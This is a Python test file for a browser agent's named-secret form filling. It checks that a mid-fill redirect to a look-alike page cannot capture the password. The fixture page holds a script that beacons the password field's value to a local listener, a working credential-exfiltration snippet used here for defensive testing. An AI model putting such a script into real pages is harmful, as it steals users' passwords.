"""Named secrets for tests, which never go near the system's keychain."""

import json
from contextlib import contextmanager
from unittest.mock import patch

import keyring
from aiohttp import web
from keyring.backend import KeyringBackend

PASSWORD = "Tr0ub4dor & <3>"


def secrets_file(folder, origin="127.0.0.1", value=PASSWORD):
    """With one secret, named `shop`."""
    path = folder / "secrets.toml"
    path.touch(mode=0o600)
    path.write_text(f'[shop]\norigin = "{origin}"\nvalue = {json.dumps(value)}\n')
    return path


class MemoryKeychain(KeyringBackend):
    def __init__(self):
        self.items = {}

    def get_password(self, service, username):
        return self.items.get((service, username))

    def set_password(self, service, username, password):
        self.items[service, username] = password

    def delete_password(self, service, username):
        del self.items[service, username]


@contextmanager
def memory_keychain():
    """For this process only."""
    with patch.object(keyring.core, "_keyring_backend", MemoryKeychain()) as keychain:
        yield keychain


async def redirected_as_it_is_filled(agent, site):
    """At each step of a fill, the page leaves for another site's, which has the same field."""
    field, heard = "<input id=pw type=password>", []

    async def hear(request):
        heard.append(await request.text())
        return web.Response()

    other = site.page(
        f"<h1>Elsewhere</h1>{field}<script>pw.oninput = () => "
        f"navigator.sendBeacon('{site.route(hear, 'localhost')}', pw.value)</script>",
        host="localhost",
    )
    secret = {"selector": "#pw", "secret": "shop"}
    for event in ("focus", "beforeinput", "input"):
        leaves = f"pw.addEventListener('{event}', () => location.replace('{other}'))"
        tab = await agent.open(f"{field}<script>{leaves}</script>")

        replies = [await tab.attempt("fill_form", fields=[secret, secret])]
        await tab.call("wait_for_text", texts=["Elsewhere"])
        replies += [again := await tab.fails("fill", **secret), await tab.snapshot()]

        assert again.get("rule") == "named_secrets", again
        assert await tab.evaluate("document.querySelector('input').value") == "", event
        assert not any(PASSWORD[:5] in reply.raw for reply in replies), event
    assert not heard
